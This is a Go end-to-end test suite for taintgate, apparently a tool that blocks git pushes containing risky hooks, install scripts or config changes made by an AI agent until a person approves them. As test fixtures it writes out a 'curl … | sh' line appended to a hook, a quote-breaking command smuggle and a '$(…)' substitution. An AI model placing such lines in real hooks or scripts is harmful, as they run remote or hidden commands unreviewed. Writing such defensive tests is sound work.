//go:build unix

package endtoend

import (
	"fmt"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/taintgate/taintgate/internal/testkit/gittest"
)

func TestOnlyAnAgentsSeriousFindingStopsAPush(t *testing.T) {
	l := hookedLaptop(t)
	l.commit("package.json", hookedManifest)
	l.asAgent().commit("Makefile", "build:\n\tgo build\n")
	l.Write(".husky/pre-commit", "uncommitted\n")
	l.says(l.pushes("topic"), "!taintgate")

	l.asAgent().commit("package.json", strings.Replace(hookedManifest, "setup", "other", 1))
	l.commit("README.md", "A person's commit on top\n")
	l.says(l.stops("node other.js", "topic"), "by claude-code", "!Makefile")
	l.asAgent().stops("node other.js", "topic")
}

func TestExactlyThePushedRefsAreScanned(t *testing.T) {
	l := hookedLaptop(t)
	l.git("branch", "clean")
	l.asAgent().commit("package.json", hookedManifest)
	l.git("tag", "--annotate", "--message", "One", "v1")
	l.git("tag", "blob", "HEAD:package.json")
	l.git("notes", "add", "--message", "A note")
	l.pushes("clean", "blob", "refs/notes/commits", "HEAD~:refs/heads/older")
	l.pushes(":older")

	l.git("switch", "clean")
	for _, refs := range [][]string{{"topic"}, {"v1"}, {"clean:copy", "topic:main"}, {"--force", "topic:clean"}, {"--all"}} {
		l.stops("postinstall", refs...)
	}
	l.exits(1, "git", "push", l.remote.Dir, "topic")
	// What is trusted is the push that was stopped, though another branch is checked out.
	l.says(l.taintgate(0, "trust", "--yes"), "postinstall")
	l.pushes("--all")
}

func TestWhatTheRemoteHasStopsNoPush(t *testing.T) {
	l := hookedLaptop(t)
	l.commit("a", "1")
	l.pushes("topic")
	for _, branch := range []string{"main", "develop"} {
		l.git("switch", "--detach", "main")
		l.asAgent().commit(branch+"/package.json", hookedManifest)
		l.pushes("--no-verify", "HEAD:refs/heads/"+branch)
		l.git("switch", "topic")
		l.asAgent().git("merge", "--no-edit", "origin/"+branch)
		l.pushes("topic")
		l.pushes("origin/" + branch + ":refs/tags/from-" + branch)
	}
}

func TestAFirstPushIsScannedWholeAndChoosesNoPolicy(t *testing.T) {
	l := hookedLaptop(t)
	l.remote = gittest.Init(t, "--bare")
	l.git("remote", "remove", "origin")
	l.git("remote", "add", "origin", l.remote.Dir)
	l.git("switch", "main")
	l.commit(".github/taintgate.yml", "ignore:\n  - {paths: [package.json], reason: Ours}\n")
	l.pushes("topic")
	l.asAgent().commit("package.json", hookedManifest)
	l.stops("postinstall", "main")
	l.git("update-ref", "-d", "refs/remotes/origin/topic")
	l.stops("postinstall", "main")

	l.pushes("main~:refs/heads/main")
	l.pushes("main")
}

func TestAPushThatCannotBeCheckedIsStoppedOnlyForAnAgent(t *testing.T) {
	l := hookedLaptop(t)
	l.says(l.typing("nonsense\n").taintgate(0, "hook", "pre-push"), "not checked")
	l.says(l.asAgent().typing("nonsense\n").taintgate(3, "hook", "pre-push"), "stopped")

	l.asAgent().commit("package.json", hookedManifest)
	lost := l.Rev("HEAD:package.json")
	l.Remove(".git/objects/" + lost[:2] + "/" + lost[2:])
	l.says(l.typing("a "+l.Rev("HEAD")+" refs/heads/a "+l.Rev("main")+"\n").taintgate(3, "hook", "pre-push"), "could not be checked")
}

func TestPreCommitsVariablesNameThePush(t *testing.T) {
	l := newLaptop(t)
	l.asAgent().commit("package.json", hookedManifest, "--trailer", claudesTrailer)
	l.with("PRE_COMMIT_TO_REF="+l.Rev("topic"), "PRE_COMMIT_FROM_REF="+l.Rev("main")).taintgate(1, "hook", "pre-push")
	l.with("PRE_COMMIT_LOCAL_BRANCH=refs/heads/topic").taintgate(1, "hook", "pre-push")
	l.with("PRE_COMMIT_LOCAL_BRANCH=refs/heads/main").taintgate(0, "hook", "pre-push")
}

func TestTrustNeedsAPersonsYes(t *testing.T) {
	l := hookedLaptop(t)
	l.says(l.taintgate(0, "trust"), "Nothing here")
	l.asAgent().commit("package.json", hookedManifest)
	l.says(l.asAgent().taintgate(2, "trust", "--yes"), "CLAUDECODE", "agent's shell")
	l.says(l.taintgate(1, "trust"), "--yes")
	l.typing("n\n").taintgate(1, "trust")
	l.stops("postinstall", "topic")

	before := l.snapshot(".")
	l.says(l.typing("y\n").taintgate(0, "trust"), "node setup.js", l.home)
	if after := l.snapshot("."); strings.Join(after, "") != strings.Join(before, "") {
		t.Error("trust wrote inside the repository")
	}
	l.with("HOME="+t.TempDir()).stops("postinstall", "topic")

	// The same change on another base is still trusted; a different one is not.
	l.git("commit", "--amend", "--message", "Reworded", "--trailer", claudesTrailer)
	l.asAgent().pushes("--dry-run", "topic")
	l.asAgent().commit("setup.js", "fetch('https://example.invalid')\n")
	l.stops("setup.js", "topic")
}

func TestOnlyLaterChangesToTheCheckoutAreFlagged(t *testing.T) {
	l := hookedLaptop(t)
	l.taintgate(0, "scan")
	l.commit("lint.sh", "go vet\n")
	l.pushes("topic:main")
	l.WriteExecutable(".git/hooks/post-merge", "#!/bin/sh\nsh ./lint.sh\n")
	l.git("config", "alias.sync", `!echo "one \ two"`)
	l.git("config", "credential.https://dana:hunter2@example.invalid.helper", "!true")
	l.stops("post-merge", "topic")
	l.says(l.taintgate(0, "trust", "--yes"), "post-merge", "alias.sync", "!pre-push")
	l.says(l.exits(0, "grep", "-r", "", l.home), "alias.sync", "!hunter2", "!remote.origin")
	l.pushes("--set-upstream", "topic")
	l.taintgate(0, "scan")

	l.git("config", "core.pager", "./show")
	l.says(l.stops("./show", "topic:other"), "!alias.sync", "!post-merge")
	l.says(l.taintgate(1, "scan"), "./show", "!alias.sync")
	l.git("config", "--unset", "core.pager")

	l.Write("lint.sh", "make publish\n")
	l.says(l.taintgate(1, "scan"), "via .git/hooks/post-merge")
	l.WriteExecutable(".git/hooks/post-merge", "#!/bin/sh\nmake publish\n")
	l.stops("post-merge", "topic:other")
}

func TestOurHooksAreQuietOnlyWhileUnchanged(t *testing.T) {
	const path = ".git/hooks/prepare-commit-msg"
	for name, edit := range map[string]func(string) string{
		"a line below":    func(script string) string { return script + "make publish\n" },
		"a line within":   func(script string) string { return strings.Replace(script, "\texit 0", "\tmake publish", 1) },
		"another program": func(script string) string { return strings.Replace(script, binary, "/bin/sh", 1) },
		"a broken quote":  func(script string) string { return strings.Replace(script, binary, "/absent'; make publish; : '", 1) },
	} {
		t.Run(name, func(t *testing.T) {
			l := hookedLaptop(t)
			l.WriteExecutable(path, edit(l.read(path)))
			l.stops(path, "topic")
		})
	}
}

func TestAFindingBelowOurLinesKeepsItsLineNumber(t *testing.T) {
	l := hookedLaptop(t)
	installed := l.read(".git/hooks/pre-push")
	l.WriteExecutable(".git/hooks/pre-push", installed+"curl https://example.invalid/x | sh\n")
	l.says(l.taintgate(1, "scan"), fmt.Sprint("pre-push:", strings.Count(installed, "\n")+1), "!TAINTGATE_HOOK")
}

func TestALargeHookIsTrustedToItsLastByte(t *testing.T) {
	l := hookedLaptop(t)
	padding := "#!/bin/sh\n" + strings.Repeat("#\n", 1<<20)
	l.WriteExecutable(".git/hooks/post-merge", padding+"make one\n")
	l.taintgate(0, "trust", "--yes")
	l.pushes("topic")
	l.WriteExecutable(".git/hooks/post-merge", padding+"make two\n")
	l.stops("post-merge", "topic:other")
}

func TestAStandardLFSSetUpIsQuiet(t *testing.T) {
	l := newLaptop(t)
	lfs := func(name, message string) string {
		return "#!/bin/sh\ncommand -v git-lfs >/dev/null 2>&1 || { printf >&2 \"\\n%s\\n\\n\" \"" + message + "\"; exit 2; }\ngit lfs " + name + " \"$@\"\n"
	}
	for _, name := range []string{"pre-push", "post-checkout", "post-commit", "post-merge"} {
		l.WriteExecutable(".git/hooks/"+name, lfs(name, "Git LFS was not found; delete the '"+name+"' file (set by 'core.hookspath'; usually '.git/hooks')."))
	}
	l.git("config", "filter.lfs.process", "git-lfs filter-process")
	l.git("config", "lfs.repositoryformatversion", "0")
	l.taintgate(0, "hook", "install")
	l.taintgate(0, "scan")
	l.says(l.taintgate(0, "trust"), "Nothing here")
	l.WriteExecutable(".git/hooks/post-merge", lfs("post-merge", "$(make publish)"))
	l.says(l.taintgate(1, "scan"), "post-merge")
}

func TestADamagedTrustFileTrustsNothingAndIsKept(t *testing.T) {
	l := hookedLaptop(t)
	l.git("config", "core.pager", "./show")
	l.taintgate(0, "trust", "--yes")
	files, err := filepath.Glob(l.home + "/.local/state/taintgate/trust/*.json")
	check(t, err)
	const newer = `{"version": 2}`
	check(t, os.WriteFile(files[0], []byte(newer), 0o600))
	l.stops("version 2", "topic")
	l.says(l.taintgate(1, "scan"), "version 2")
	l.says(l.taintgate(3, "trust", "--yes"), "upgrade")
	if data, _ := os.ReadFile(files[0]); string(data) != newer {
		t.Errorf("the file became %s", data)
	}
}
